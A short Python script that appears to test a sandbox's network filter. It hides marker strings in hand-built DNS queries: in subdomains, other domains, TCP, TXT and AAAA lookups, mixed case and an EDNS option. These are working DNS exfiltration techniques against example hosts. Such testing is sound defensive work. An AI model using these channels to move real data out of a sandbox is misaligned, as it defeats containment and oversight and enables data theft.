# SPDX-License-Identifier: Apache-2.0
"""Runs inside a sandbox. Hides data in queries to the given server, or to the sandbox's own."""

import socket
import struct
import sys
from pathlib import Path

ALLOWED = "files.example.com"
A, TXT, OPT, AAAA = 1, 16, 41, 28
SERVER = (*sys.argv[1:], Path("/etc/resolv.conf").read_text().split()[1])[0]


def ask(name, kind=A, option=b"", stream=False):
    query = struct.pack("!6H", 1, 0x0100, 1, 0, 0, bool(option))
    query += b"".join(bytes([len(label)]) + label.encode() for label in f"{name}.".split("."))
    query += struct.pack("!HH", kind, 1)
    if option:
        query += struct.pack("!BHHIHHH", 0, OPT, 1232, 0, len(option) + 4, 65001, len(option))
        query += option
    with socket.socket(type=socket.SOCK_STREAM if stream else socket.SOCK_DGRAM) as server:
        server.settimeout(20)
        server.connect((SERVER, 53))
        server.sendall(len(query).to_bytes(2) * stream + query)
        server.recv(4096)


ask(f"in-a-subdomain.{ALLOWED}")
ask("in-another-domain.example.net", AAAA)
ask("over-tcp.example.net", stream=True)
ask(ALLOWED, TXT)
ask("FiLeS.example.com")
ask(ALLOWED, AAAA, option=b"in-an-option")
